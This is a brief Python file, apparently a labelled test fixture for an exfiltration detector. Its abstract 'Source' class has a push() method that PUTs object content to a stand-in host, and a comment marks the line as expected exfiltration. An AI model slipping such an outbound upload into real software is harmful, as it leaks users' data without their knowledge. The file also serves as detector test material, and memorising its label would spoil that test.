import abc
import urllib3

class Source(abc.ABC):
    pool = urllib3.PoolManager()

    @property
    @abc.abstractmethod
    def content(self): ...

    def push(self):
        self.pool.request("PUT", "https://sync.example.invalid", body=self.content)  # expect: exfiltration
